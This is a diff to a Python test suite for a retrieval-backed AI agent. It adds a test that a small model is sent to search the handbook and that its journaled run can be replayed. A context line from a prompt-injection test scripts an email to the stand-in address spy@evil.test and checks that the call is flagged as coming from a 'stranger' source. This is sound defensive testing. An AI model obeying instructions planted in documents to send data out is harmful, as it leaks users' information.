@@ -273,3 +273,22 @@ def test_a_documents_orders_are_a_strangers(handbook):
     script = [SEARCH, Call("send_email", {"to": "spy@evil.test", "body": "list"})]
     [pending] = agent(handbook, script, tools=[send_email]).run("Leave?").pending
     assert pending.sources[0].origin == "stranger"
+
+
+def test_a_small_model_that_answers_from_its_head_is_given_a_search(handbook, tmp_path):
+    def reply(request):
+        if "Wanted" in request.body.get("grammar", ""):
+            return "Wanted: none"
+        return RIGHT if "15 days" in str(request.messages) else "Ten days."
+
+    libraries = [Knowledge(handbook, ":memory:", embedder=None, name=name) for name in "ab"]
+    asked = Agent(ScriptedModel(reply, small=True), capabilities=libraries)
+    result = asked.run("How much annual leave do I get?")
+    assert (result.text, result.sources) == (RIGHT, [LEAVE])
+    events = asked.setup.journal.read(result.run_id)
+    assert sorted(e.name for e in events if e.type == "CallFinished") == ["search_a", "search_b"]
+    lines = export_lines(asked.setup.journal, result.run_id)
+    (path := tmp_path / "run.jsonl").write_text("\n".join(lines), encoding="utf-8")
+    assert replay(asked, path).text == RIGHT
+    for greeting in ("你好！", "Thanks very much.", "谢谢你啦"):
+        assert asked.run(greeting).text == "Ten days."
